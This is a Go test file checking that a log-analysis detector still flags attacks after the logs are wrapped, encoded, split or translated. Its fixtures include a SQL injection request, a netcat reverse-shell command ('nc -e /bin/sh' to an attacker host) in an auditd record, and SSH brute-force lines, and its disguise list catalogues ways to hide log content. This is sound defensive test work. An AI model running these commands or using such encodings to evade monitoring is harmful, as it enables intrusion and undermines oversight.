package alert_test

import (
	"encoding/base64"
	"encoding/json"
	"fmt"
	"math/rand/v2"
	"slices"
	"strings"
	"testing"
	"time"

	"golang.org/x/text/encoding/unicode"
)

// A disguise rewrites the lines of a log, and leaves the attack in them.
type disguise struct {
	name  string
	apply func(rng *rand.Rand, lines []string) []string
}

func quoted(s string) string {
	encoded, _ := json.Marshal(s)
	return string(encoded)
}

func eachLine(name string, change func(i int, line string) string) disguise {
	return disguise{name, func(_ *rand.Rand, lines []string) (changed []string) {
		for i, line := range lines {
			changed = append(changed, change(i, line))
		}
		return changed
	}}
}

// inReply puts each line in an element, and the elements in one reply.
func inReply(name, reply, element string) disguise {
	return disguise{name, func(rng *rand.Rand, lines []string) []string {
		var elements []string
		for _, line := range lines {
			elements = append(elements, fmt.Sprintf(element, quoted(line)))
		}
		return strings.Split(fmt.Sprintf(reply, strings.Join(elements, []string{",", ",\n"}[rng.IntN(2)])), "\n")
	}}
}

// inPieces cuts each line at a random place.
func inPieces(name string, first, last func(string) string) disguise {
	return disguise{name, func(rng *rand.Rand, lines []string) (pieces []string) {
		for _, line := range lines {
			runes := []rune(line)
			at := rng.IntN(len(runes) + 1)
			pieces = append(pieces, first(string(runes[:at])), last(string(runes[at:])))
		}
		return pieces
	}}
}

func translated(language string, pairs ...string) disguise {
	return eachLine(language, func(_ int, line string) string { return strings.NewReplacer(pairs...).Replace(line) })
}

const stamp = "2026-03-03T10:00:00.123456789Z"

func docker(text string) string {
	return `{"log":` + quoted(text) + `,"stream":"stdout","time":"` + stamp + `"}`
}

var (
	// readable disguises must change nothing in the verdict.
	readable = []disguise{
		eachLine("indented", func(_ int, line string) string { return "    " + line }),
		eachLine("in a message", func(_ int, line string) string { return `{"ts":"` + stamp + `","message":` + quoted(line) + `}` }),
		eachLine("in any field", func(_ int, line string) string { return `{"n":1,"payload":` + quoted(line) + `}` }),
		eachLine("in a member", func(_ int, line string) string { return `{"offset":7,"row":{"_raw":` + quoted(line) + `}}` }),
		eachLine("in Docker's log", func(_ int, line string) string { return docker(line + "\n") }),
		inReply("in an array", `[%s]`, `{"message":%s}`),
		inReply("deep in a reply", `{"took":3,"page":{"of":1},"data":{"found":[%s]},"next":null}`, `{"id":"7","doc":{"time":"`+stamp+`","text":%s}}`),
		inReply("in rows", `{"result":[{"labels":{"job":"a"},"rows":[%s]}]}`, `["1772532000000000000",%s]`),
		inPieces("split by CRI", func(s string) string { return stamp + " stdout P " + s }, func(s string) string { return stamp + " stdout F " + s }),
		inPieces("split by Docker", docker, func(s string) string { return docker(s + "\n") }),
	}
	// With the others, the verdict may be inconclusive.
	unreadable = []disguise{
		eachLine("after grep's prefix", func(i int, line string) string { return fmt.Sprint("logs/old.txt:", i, ":", line) }),
		eachLine("in base64", func(_ int, line string) string { return base64.StdEncoding.EncodeToString([]byte(line)) }),
		eachLine("in base64 in JSON", func(_ int, line string) string {
			return `{"time":"` + stamp + `","user":"ops","data":"` + base64.StdEncoding.EncodeToString([]byte(line)) + `"}`
		}),
		eachLine("in XML", func(_ int, line string) string { return "<row><![CDATA[" + line + "]]></row>" }),
		{"in one string", func(_ *rand.Rand, lines []string) []string {
			return []string{`{"output":` + quoted(strings.Join(lines, "\n")) + `}`}
		}},
		{"on one line", func(_ *rand.Rand, lines []string) []string { return []string{strings.Join(lines, " ")} }},
		{"in UTF-16 with no mark", func(_ *rand.Rand, lines []string) []string {
			encoded, _ := unicode.UTF16(unicode.LittleEndian, unicode.IgnoreBOM).NewEncoder().String(strings.Join(lines, "\n"))
			return []string{encoded}
		}},
	}
	// Joining the pieces again would change the text, so this one comes last.
	hardWrapped  = inPieces("wrapped by a mail program", strings.Clone, strings.Clone)
	translations = []disguise{
		translated("English"),
		translated("French", "Mar ", "mars ", "Failed password for", "Mot de passe erroné pour", "Bad password attempt for", "Mot de passe erroné pour", " from ", " depuis ", "failure", "échec"),
		translated("Russian", "Mar ", "мар ", "Failed password for", "Неверный пароль для", "Bad password attempt for", "Неверный пароль для", " from ", " с ", "failure", "отказ"),
		translated("unknown months", "Mar ", "Máarta "),
	}
)

// attacks returns logs in which we detect one.
func attacks() map[string]string {
	guesses := func(format string) string {
		return lines(8, func(i int) string {
			return fmt.Sprintf(format+"\n", time.Date(2026, 3, 3, 10, 0, i, 0, time.UTC).Format(time.Stamp), attacker)
		})
	}
	return map[string]string{
		"sshd":      guesses("%s web-1 sshd[7]: Failed password for ops from %s port 4022 ssh2"),
		"Dropbear":  guesses("%s web-1 dropbear[7]: Bad password attempt for 'ops' from %s:4022"),
		"JSON":      guesses(`{"time":"%s","event":"login","user":"ops","ip":"%s","result":"failure"}`),
		"injection": request(attacker, "/item?id=1%20UNION%20SELECT%20a,b%20FROM%20users--", 200),
		"auditd":    `type=EXECVE msg=audit(1772532000.1:7): argc=3 a0="nc" a1="-e" a2="/bin/sh" a3="` + attacker + `" a4="4444"`,
		"Windows":   `<Event><System><EventID>1102</EventID><Channel>Security</Channel><Computer>fs-1</Computer></System></Event>`,
	}
}

func TestADisguisedAttackIsNeverLow(t *testing.T) {
	for name, attack := range attacks() {
		t.Run(name, func(t *testing.T) {
			t.Parallel()
			b, rng := newBench(t), rand.New(rand.NewPCG(15, uint64(len(name))))
			verdict := func(disguises ...disguise) (label, story string) {
				lines := strings.Split(strings.TrimSpace(attack), "\n")
				for _, d := range disguises {
					lines, story = d.apply(rng, lines), story+d.name+", "
				}
				log := strings.Join(lines, "\n") + "\n"
				return b.files(log).Verdict.Label, fmt.Sprintf("%sas in\n%.600s", story, log)
			}
			plain, _ := verdict()
			if plain != "medium" && plain != "high" {
				t.Fatalf("the plain attack is %s", plain)
			}
			for _, d := range readable {
				if label, story := verdict(d); label != plain {
					t.Errorf("%s, not %s, when %s", label, plain, story)
				}
			}
			for _, disguises := range combinations(rng) {
				if label, story := verdict(disguises...); label == "low" {
					t.Errorf("low when %s", story)
				}
			}
		})
	}
}

// combinations has each disguise alone, and under another, in a random language.
func combinations(rng *rand.Rand) [][]disguise {
	all := slices.Concat(readable, unreadable)
	outer := append(slices.Clone(all), hardWrapped, hardWrapped)
	chosen := [][]disguise{{hardWrapped}}
	for _, d := range all {
		language := translations[rng.IntN(len(translations))]
		chosen = append(chosen, []disguise{language, d}, []disguise{language, d, outer[rng.IntN(len(outer))]})
	}
	return chosen
}
